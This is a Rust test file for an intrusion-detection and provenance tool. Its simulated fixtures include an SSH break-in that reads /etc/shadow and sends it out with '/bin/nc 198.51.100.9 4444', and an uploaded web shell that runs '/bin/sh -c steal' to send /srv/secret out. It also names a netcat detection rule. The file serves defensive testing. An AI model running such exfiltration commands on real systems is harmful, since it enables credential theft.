//! Traces, trees and reports of made-up stories.

use std::sync::{Arc, LazyLock};

use hk_detect::habits::Habits;
use hk_detect::provenance::changes::Changes;
use hk_detect::provenance::report::{Report, Verification};
use hk_detect::provenance::tree::Tree;
use hk_detect::provenance::{Detail, Direction, Inquiry, Reach, Subject, dot, text};
use hk_detect::sigma::Rules;
use hk_event::samples::{Actor, HOSTILE, Story, daemon};
use hk_event::{Event, Field, File, Kind, Socket};

static RULES: LazyLock<Rules> = LazyLock::new(Rules::builtin);

fn inquire(
    events: &[Event],
    subject: &str,
    reach: Reach,
    first_sweep: usize,
) -> (Inquiry, Subject) {
    let subject = Subject::new(subject.as_bytes()).unwrap();
    let mut inquiry = Inquiry::new(subject.clone(), reach).with_first_sweep(first_sweep);
    loop {
        events.iter().for_each(|event| inquiry.add(event).unwrap());
        if !inquiry.wants_another_pass() {
            return (inquiry, subject);
        }
    }
}

fn told(events: &[Event], subject: &str, reach: Reach) -> String {
    let (inquiry, subject) = inquire(events, subject, reach, usize::MAX);
    text::trace(&inquiry.trace().unwrap(), &subject)
}

fn drawn(events: &[Event], subject: &str) -> String {
    dot::trace(&inquire(events, subject, Reach::default(), usize::MAX).0.trace().unwrap())
}

fn tree_of(events: &[Event], is_selected: impl Fn(&Event) -> bool) -> Vec<String> {
    let mut tree = Tree::default();
    events.iter().for_each(|event| tree.add(event, is_selected(event)).unwrap());
    tree.lines().collect()
}

fn tree(events: &[Event]) -> Vec<String> {
    tree_of(events, |_| true)
}

/// The causes and the effects, one step a line, without times, users or padding.
fn trace(story: &Story, subject: &str, detail: Detail) -> [String; 2] {
    let text = told(&story.events, subject, Reach { detail, ..Reach::default() });
    let steps = |half: &str| {
        let steps = half.lines().filter(|line| line.starts_with("  2026"));
        steps
            .map(|line| line.split_whitespace().skip(2).collect::<Vec<_>>().join(" ") + "\n")
            .collect()
    };
    <[&str; 2]>::from(text.split_once("\n\n").unwrap()).map(steps)
}

fn swept_report(events: &[Event], subjects: &[Subject], first_sweep: usize) -> String {
    let mut report =
        Report::new(&RULES, Default::default(), subjects.to_vec()).with_first_sweep(first_sweep);
    loop {
        events.iter().for_each(|event| report.add(event.clone()).unwrap());
        if !report.wants_another_pass() {
            return report.finish(&Verification { passed: true, findings: Vec::new() }).unwrap();
        }
    }
}

fn report(events: &[Event], subjects: &[Subject]) -> String {
    swept_report(events, subjects, usize::MAX)
}

#[test]
fn a_trace_leads_from_the_stolen_copy_back_to_the_login_and_on_to_the_peer() {
    let [causes, effects] = trace(&Story::break_in(), "/tmp/.loot", Detail::Relevant);
    let expected = r#"sshd[10] accepted 203.0.113.7:50000 on 10.0.0.5:22
sshd[10] started sshd[100]
sshd[100] authenticate mallory from 203.0.113.7: failure
sshd[100] authenticate mallory from 203.0.113.7: success
sshd[100] logged "Accepted password for mallory" to /var/log/auth.log
sshd[100] session_start mallory from 203.0.113.7: success
sshd[100] started bash[101]: /bin/bash
bash[101] started sudo[102]: /usr/bin/sudo sh
sudo[102] started sh[103]: /bin/sh
sh[103] started cat[104]: /bin/cat /etc/shadow
sh[103] started gzip[105]: /bin/gzip
cat[104] read /etc/shadow (1B)
cat[104] wrote pipe:[7] (1B)
gzip[105] read pipe:[7] (1B)
gzip[105] wrote /tmp/part (1B)
sh[103] started mv[106]: /bin/mv /tmp/part /tmp/.loot
mv[106] named /tmp/.loot
/tmp/part became /tmp/.loot
"#;
    assert_eq!(causes, expected);
    let expected = "sh[103] started nc[107]: /bin/nc 198.51.100.9 4444\n\
                    nc[107] read /tmp/.loot (1B)\n\
                    nc[107] connected to 198.51.100.9:4444\n";
    assert_eq!(effects, expected);
}

#[test]
fn a_pid_and_an_address_are_subjects_too() {
    let story = Story::break_in();
    let [causes, effects] = trace(&story, "104", Detail::Relevant);
    assert!(causes.contains("read /etc/shadow") && effects.contains("connected to 198.51.100.9"));
    let [_, effects] = trace(&story, "203.0.113.7", Detail::Relevant);
    assert!(effects.contains("named /tmp/.loot") && !effects.contains("cron"), "{effects}");
    let [causes, _] = trace(&story, "198.51.100.9:4444", Detail::Relevant);
    assert!(causes.contains("read /etc/shadow") && causes.contains("session_start mallory"));
    assert!(inquire(&story.events, "/nowhere", Reach::default(), usize::MAX).0.trace().is_none());
}

#[test]
fn nothing_causes_what_came_before_it() {
    let (mut story, worker) = (Story::default(), daemon(5, "/worker"));
    story.create(&worker, "/early");
    story.touch(&worker, "read", "/secret");
    story.create(&worker, "/late");
    assert!(!trace(&story, "/early", Detail::All)[0].contains("/secret"));
    assert!(trace(&story, "/late", Detail::All)[0].contains("/secret"));
    assert_eq!(
        trace(&story, "/secret", Detail::All)[1],
        "worker[5] read /secret (1B)\nworker[5] wrote /late (1B)\n"
    );
}

fn whole_trace(events: &[Event], subject: &str) -> String {
    told(events, subject, Reach::default())
}

#[test]
fn a_fork_that_is_not_among_the_records_is_given_no_time() {
    let (mut story, server) = (Story::default(), daemon(5, "/server"));
    let worker = story.fork(&server, 6);
    story.call(&server, "getpid", 5);
    story.create(&worker, "/upload");
    let views = |events: &[Event]| {
        let page = report(events, &[Subject::new(b"/upload").unwrap()]);
        let step =
            page.lines().find(|line| line.contains("server[6]</td>") && line.contains("server[5]"));
        let tree = tree(events).pop().unwrap();
        [whole_trace(events, "/upload").lines().nth(1).unwrap().into(), step.unwrap().into(), tree]
    };
    assert!(views(&story.events).iter().all(|view| view.contains("12:00:00.000Z")));
    let [step, row, tree] = views(&story.events[1..]);
    assert_eq!(step, "  (not in these records)    root  server[5]  is the parent of server[6]");
    assert!(!row.contains("2026") && tree.starts_with("(not in these records)"), "{row}{tree}");
}

#[test]
fn repeated_reads_have_a_count_a_total_and_their_first_and_last_time() {
    let (mut story, server) = (Story::default(), daemon(5, "/server"));
    for _ in 0..2500 {
        story.touch(&server, "openat", "/page");
        story.call(&server, "read", 3).file = Some(hk_event::File::named(b"/page"));
        story.call(&server, "read", 0).file = Some(hk_event::File::named(b"/page"));
    }
    let expected = "2026-03-01T12:00:01.000Z  root  server[5]  read /page \
                    (2500 times, 7500B in total, last at 2026-03-01T14:04:58.000Z)\n";
    let trace = whole_trace(&story.events, "/page");
    assert!(trace.ends_with(expected), "{trace}");
}

#[test]
fn a_pid_of_two_boots_is_two_processes() {
    let mut story = Story::default();
    story.create(&daemon(5, "/app"), "/first");
    story.touch(&daemon(5, "/app"), "write", "/second").boot = 2;
    let trace = whole_trace(&story.events, "5");
    let (first, second) = trace.split_once("2 of 2 with that pid: app[5] of boot 2").unwrap();
    assert!(first.contains("Boot 1") && first.contains("/first") && !first.contains("/second"));
    assert!(second.contains("Boot 2") && second.contains("/second") && !second.contains("/first"));
}

#[test]
fn a_file_is_followed_when_its_folder_is_renamed() {
    let (mut story, mv) = (Story::default(), daemon(6, "/mv"));
    story.create(&daemon(5, "/dropper"), "/tmp/a/sub/file");
    for (old, new) in [("/tmp/a", "/tmp/b"), ("/tmp/b", "/srv/c")] {
        story.touch(&mv, "renameat", old).file2 = Some(hk_event::File::named(new.as_bytes()));
    }
    story.touch(&daemon(7, "/reader"), "read", "/srv/c/sub/file");
    let [causes, _] = trace(&story, "7", Detail::Relevant);
    assert!(causes.contains("dropper[5] wrote /tmp/a/sub/file"), "{causes}");
    assert!(causes.contains("/tmp/a/sub/file became /srv/c/sub/file"), "{causes}");
}

#[test]
fn a_call_that_was_denied_did_nothing() {
    let (mut story, app) = (Story::default(), daemon(5, "/app"));
    story.create(&app, "/file");
    story.touch(&app, "unlinkat", "/file").call.as_mut().unwrap().ret = None;
    assert!(whole_trace(&story.events, "/file").contains("deleted"));
    story.events.last_mut().unwrap().push(Field::DeniedBy, hk_event::Value::text("seccomp"));
    assert!(!whole_trace(&story.events, "/file").contains("deleted"));
}

#[test]
fn a_read_that_blocks_gets_what_is_written_after_its_entry() {
    let (mut story, reader, writer) =
        (Story::default(), daemon(5, "/reader"), daemon(6, "/writer"));
    story.touch(&reader, "read", "pipe:[1]");
    story.touch(&writer, "read", "/secret");
    story.touch(&writer, "write", "pipe:[1]");
    story.create(&reader, "/copy");
    assert!(trace(&story, "/copy", Detail::Relevant)[0].contains("read /secret"));
}

#[test]
fn a_file_made_again_is_another_file_and_a_deletion_is_shown() {
    let (mut story, first, second) = (Story::default(), daemon(5, "/first"), daemon(6, "/second"));
    story.create(&first, "/tmp/f");
    story.touch(&daemon(7, "/rm"), "unlinkat", "/tmp/f");
    story.create(&second, "/tmp/f");
    story.touch(&daemon(8, "/reader"), "read", "/tmp/f");
    let [causes, _] = trace(&story, "8", Detail::Relevant);
    assert!(causes.contains("second[6]") && !causes.contains("first[5]"), "{causes}");
    assert!(trace(&story, "/tmp/f", Detail::Relevant)[1].contains("rm[7] deleted /tmp/f"));
}

#[test]
fn routine_reads_and_other_clients_show_only_on_request_or_after_a_change() {
    let (mut story, server) = (Story::default(), daemon(5, "/server"));
    story.net(&server, "accept", "10.0.0.5:80", "192.0.2.1:1000");
    story.net(&server, "accept", "10.0.0.5:80", "192.0.2.2:1000");
    story.create(&daemon(4, "/dropper"), "/usr/lib/evil.so");
    let child = story.fork(&server, 6);
    story.touch(&child, "mmap", "/usr/lib/libc.so");
    story.touch(&child, "mmap", "/usr/lib/evil.so");
    let wanted = ["192.0.2.2", "dropper[4] wrote", "192.0.2.1", "libc.so"];
    let has = |detail| wanted.map(|text| trace(&story, "6", detail)[0].contains(text));
    assert_eq!(has(Detail::Relevant), [true, true, false, false]);
    assert_eq!(has(Detail::All), [true; 4]);
}

#[test]
fn both_ends_of_a_loopback_connection_meet() {
    let (mut story, client, server) =
        (Story::default(), daemon(5, "/client"), daemon(6, "/server"));
    story.net(&client, "connect", "127.0.0.1:40000", "127.0.0.1:80");
    story.net(&server, "accept", "[::ffff:127.0.0.1]:80", "[::ffff:127.0.0.1]:40000");
    story.create(&server, "/upload");
    // On two CPUs, either end can be recorded first.
    for _ in 0..2 {
        let [causes, _] = trace(&story, "/upload", Detail::Relevant);
        assert!(causes.contains("server[6] accepted 127.0.0.1:40000 on 127.0.0.1:80"), "{causes}");
        assert!(trace(&story, "5", Detail::Relevant)[1].contains("connected to 127.0.0.1:80"));
        story.events.swap(0, 1);
    }
}

#[test]
fn the_tree_puts_each_process_below_its_parent() {
    let lines = tree(&Story::break_in().events).concat();
    let shape: Vec<_> = lines.lines().skip(1).map(|line| &line[26..]).collect();
    let expected = [
        "root      sshd[10]  /usr/sbin/sshd  [first seen 2026-03-01T12:00:00.000Z]",
        "root      └─sshd[100]  /usr/sbin/sshd  [login: mallory from 203.0.113.7]",
        "mallory     └─bash[101]  /bin/bash",
        "root          └─sudo[102]  /usr/bin/sudo sh",
        "root            └─sh[103]  /bin/sh",
        "root              ├─cat[104]  /bin/cat /etc/shadow",
        "root              ├─gzip[105]  /bin/gzip",
        "root              ├─mv[106]  /bin/mv /tmp/part /tmp/.loot",
        "root              └─nc[107]  /bin/nc 198.51.100.9 4444",
        "root      cron[50]  /usr/sbin/cron  [first seen 2026-03-01T12:00:26.000Z]",
    ];
    assert_eq!(shape, expected);
}

#[test]
fn parents_that_claim_each_other_and_a_long_chain_still_make_a_tree() {
    let mut story = Story::default();
    for (pid, ppid) in [(2, 3), (3, 2), (4, 4)] {
        story.call(&hk_event::Process { pid, ppid, ..Default::default() }.into(), "getpid", 0);
    }
    let last = (10..20_000).fold(daemon(9, "/chain"), |parent, pid| story.fork(&parent, pid));
    story.create(&last, "/end");
    let lines = tree(&story.events);
    assert_eq!(lines.len(), 3 + 1 + (10..20_000).len());
    assert!(lines.iter().all(|line| line.len() < 200));
    assert!(report(&story.events, &[Subject::new(b"/end").unwrap()]).contains(">/end</text>"));
}

#[test]
fn an_unverified_or_spooled_record_is_marked_in_every_view() {
    let mut story = Story::break_in();
    let views = |events: &[Event]| {
        [
            whole_trace(events, "/tmp/.loot"),
            drawn(events, "/tmp/.loot"),
            tree(events).concat(),
            report(events, &[Subject::new(b"/tmp/.loot").unwrap()]),
        ]
    };
    assert!(views(&story.events).iter().all(|view| !view.contains("UNVERIFIED")));
    let exec = story.events.iter().position(|event| event.path() == Some(b"/bin/gzip")).unwrap();
    story.events[exec].spooled = true;
    assert!(views(&story.events).iter().all(|view| view.contains("SPOOLED")));
    story.events[exec].verified = false;
    let views = views(&story.events);
    assert!(views.iter().all(|view| view.contains("UNVERIFIED")));
    assert!(views[3].contains("verified only in part"));
}

#[test]
fn a_hostile_name_stays_text_in_every_view() {
    let story = Story::hostile();
    let page = report(&story.events, &[Subject::new(HOSTILE).unwrap()]);
    assert_eq!(page.matches("</script>").count(), 1);
    assert!(!page.contains("<!--") && page.contains("&amp;lt;"));
    for view in [
        whole_trace(&story.events, "11"),
        drawn(&story.events, "11"),
        tree(&story.events).concat(),
        page,
    ] {
        assert!(!view.contains(['\x1b', '\u{202e}']) && !view.contains("\n<13>"), "{view}");
        assert!(view.contains("xff"), "{view}");
    }
}

#[test]
fn a_report_opens_with_the_alerts_and_counts_the_gaps() {
    let mut story = Story::break_in();
    story
        .event(&daemon(1, "/init"), Kind::Gap, "overflow")
        .push(Field::Lost, hk_event::Value::Number(1234));
    story.event(&daemon(1, "/init"), Kind::Violation, "trap");
    let page = report(&story.events, &[]);
    for text in [
        "<td>violation: trap</td>",
        "The most notable is the login of mallory from 203.0.113.7",
        "<b>Connection from a shell or netcat</b><code>root nc[107] connect 198.51.100.9:4444</code>",
        "<td>/tmp/.loot</td><td>named</td><td>mv[106]</td>",
        "login: mallory from 203.0.113.7</text>",
        "from 203.0.113.7 to port 22",
        "<b>1,234</b>records lost",
        "<b>1</b>failed attempts",
        "a link may be missing",
    ] {
        assert!(page.contains(text), "{text}");
    }
    assert!(report(&[], &[]).contains("No records"));
}

/// A proxy in front of a worker, which gets each request through a Unix socket.
struct Shop {
    story: Story,
    proxy: Actor,
    worker: Actor,
    port: u16,
}

impl Shop {
    fn new() -> Self {
        Self {
            story: Story::default(),
            proxy: daemon(5, "/nginx"),
            worker: daemon(6, "/php-fpm"),
            port: 1000,
        }
    }

    fn on_socket(&mut self, by_proxy: bool, call: &str, ret: i64) {
        let actor = if by_proxy { &self.proxy } else { &self.worker };
        let event = self.story.call(actor, call, ret);
        event.file = Some(Arc::new(File {
            path: b"/run/php.sock"[..].into(),
            mode: 0o14_0000,
            ..File::default()
        }));
        event.call.as_mut().unwrap().registers[0] = 3;
    }

    fn request(&mut self, ip: &str, page: &str, work: impl FnOnce(&mut Story, &Actor)) {
        self.port = self.port % 60_000 + 1;
        let (proxy, peer) = (self.proxy.clone(), format!("{ip}:{}", self.port));
        let socket: Option<Arc<Socket>> =
            self.story.net(&proxy, "accept", "10.0.0.5:80", &peer).socket.clone();
        self.story.call(&proxy, "read", 50).socket = socket.clone();
        self.on_socket(true, "connect", 0);
        self.on_socket(true, "write", 50);
        self.on_socket(false, "accept", 3);
        self.on_socket(false, "read", 50);
        self.story.touch(&self.worker, "read", page);
        work(&mut self.story, &self.worker);
        for (by_proxy, call) in
            [(false, "write"), (false, "close"), (true, "read"), (true, "close")]
        {
            self.on_socket(by_proxy, call, if call == "close" { 0 } else { 9 });
        }
        self.story.call(&proxy, "write", 9).socket = socket;
        self.story.touch(&proxy, "write", "/var/log/access.log");
        self.story.line(&proxy, "/var/log/access.log", format!("{ip} GET {page}"));
        self.story.net(&proxy, "close", "10.0.0.5:80", &peer);
    }

    fn visits(&mut self, count: usize) {
        (0..count).for_each(|n| {
            self.request(&format!("198.51.100.{}", n % 200), "/www/index.php", |_, _| {})
        });
    }

    /// A web shell is uploaded and used, amid so many visits before, between and after.
    fn break_in(visits: usize) -> Vec<Event> {
        let mut shop = Self::new();
        shop.visits(visits);
        shop.request("203.0.113.7", "/www/upload.php", |story, worker| {
            story.create(worker, "/var/www/cat.php")
        });
        shop.visits(visits);
        shop.request("203.0.113.7", "/var/www/cat.php", |story, worker| {
            let shell = story.spawn(worker, 70, "/bin/sh -c steal");
            story.touch(&shell, "read", "/srv/secret");
            let socket =
                story.net(&shell, "connect", "10.0.0.5:4000", "192.0.2.9:4444").socket.clone();
            story.call(&shell, "write", 77).socket = socket;
            story.call(&shell, "exit_group", 0);
        });
        shop.visits(visits);
        shop.story.events
    }
}

#[test]
fn a_trace_names_the_request_that_did_it_whatever_the_traffic() {
    let events = Shop::break_in(1500);
    let trace = whole_trace(&events, "/var/www/cat.php");
    for wanted in [
        "accepted 203.0.113.7:2501 on",
        "203.0.113.7 GET /www/upload.php",
        "sent to 192.0.2.9:4444 (77B)",
    ] {
        assert!(trace.contains(wanted), "{wanted}: {trace}");
    }
    assert!(trace.lines().count() < 30 && !trace.contains("198.51.100"), "{trace}");

    let page = whole_trace(&events, "/www/index.php");
    assert!(
        page.lines().count() < 100 && page.contains("read /www/index.php (4500 times, "),
        "{page}"
    );
}

#[test]
fn what_can_no_longer_matter_is_dropped_and_the_answer_stays() {
    let events = Shop::break_in(4000);
    let (inquiry, subject) = inquire(&events, "192.0.2.9", Reach::default(), 1000);
    assert_eq!(text::trace(&inquiry.trace().unwrap(), &subject), whole_trace(&events, "192.0.2.9"));
    let (unswept, _) = inquire(&events, "192.0.2.9", Reach::default(), usize::MAX);
    assert!(inquiry.graph().parts() < unswept.graph().parts() / 3);
}

#[test]
fn a_cause_that_was_dropped_is_found_by_reading_again() {
    let (mut story, hoarder) = (Story::default(), daemon(5, "/hoarder"));
    story.create(&daemon(6, "/planter"), "/srv/first");
    story.touch(&hoarder, "read", "/srv/first");
    (0..3000).for_each(|n| _ = story.touch(&hoarder, "read", format!("/srv/data/{n}")));
    story.create(&hoarder, "/srv/last");
    let (inquiry, subject) = inquire(&story.events, "/srv/last", Reach::default(), 1000);
    let trace = text::trace(&inquiry.trace().unwrap(), &subject);
    assert!(
        trace.contains("planter[6]  wrote /srv/first") && trace.lines().count() < 100,
        "{trace}"
    );
}

#[test]
fn a_trace_keeps_to_its_direction_and_depth() {
    let events = Story::break_in().events;
    let trace = |direction, depth| {
        told(&events, "/tmp/part", Reach { direction, depth, ..Reach::default() })
    };
    let back = trace(Direction::Backward, Some(1));
    assert!(back.lines().count() == 2 && back.contains("wrote /tmp/part"), "{back}");
    let forward = trace(Direction::Forward, None);
    assert!(
        forward.starts_with("What came of /tmp/part")
            && forward.contains("198.51.100.9")
            && !forward.contains("shadow")
    );
}

#[test]
fn a_filtered_tree_has_whole_processes_with_their_ancestors_and_descendants() {
    let events = Story::break_in().events;
    let names = |lines: Vec<String>| {
        lines.concat().split(['[', ']']).filter_map(|pid| pid.parse().ok()).collect::<Vec<u32>>()
    };
    let of_cat =
        tree_of(&events, |event| event.pid() == Some(104) && event.syscall() == Some("read"));
    assert!(of_cat.last().unwrap().ends_with("cat[104]  /bin/cat /etc/shadow\n"));
    assert_eq!(names(of_cat), [10, 100, 101, 102, 103, 104]);
    let of_user = tree_of(&events, |event| event.process.as_ref().unwrap().uid == 1000);
    assert_eq!(names(of_user), [10, 100, 101, 102, 103, 104, 105, 106, 107]);
}

#[test]
fn a_report_of_a_long_log_has_the_whole_incident() {
    let page = swept_report(&Shop::break_in(2500), &[], 1000);
    for wanted in [
        "An incident, through requests from 203.0.113.7 to nginx",
        "<b>A service writes a script where it is served from</b>",
        "<b>A service starts a shell</b>",
        "<td>/var/www/cat.php</td><td>wrote</td>",
        "<td>192.0.2.9:4444</td><td>77B</td><td>sh[70]</td><td>/srv/secret</td>",
        ">root: /bin/sh -c steal</text>",
    ] {
        assert!(page.contains(wanted), "{wanted}");
    }
    assert!(!page.split_once("id=\"alerts\"").unwrap().0.contains("198.51.100"));
}

#[test]
fn changes_has_one_line_for_each_file() {
    let mut changes = Changes::default();
    Story::break_in().events.iter().for_each(|event| changes.add(event).unwrap());
    let lines: Vec<_> =
        changes.files().iter().map(|file| file.line(false)[26..].to_owned()).collect();
    let expected = [
        "/tmp/part  made, written, renamed to /tmp/.loot  by root gzip[105], root mv[106]\n",
        "/tmp/.loot  renamed from /tmp/part  by root mv[106]\n",
        "/run/cron.pid  made, written  by root cron[50]\n",
    ];
    assert_eq!(lines, expected);
}

#[test]
fn a_habit_is_new_only_once() {
    let (mut story, mut habits) = (Story::default(), Habits::default());
    for (parent, command) in
        [("/cron", "/bin/sh a"), ("/cron", "/bin/sh b"), ("/nginx", "/bin/sh a")]
    {
        story.spawn(&daemon(5, parent), 6, command);
    }
    let new = story.events.iter().filter_map(|event| habits.learn(event).unwrap());
    let new: Vec<_> =
        new.map(|(sort, text)| format!("{} {}", sort.name(), text.escape_ascii())).collect();
    assert_eq!(new, ["program /bin/sh", "start /nginx started /bin/sh as root"]);
}
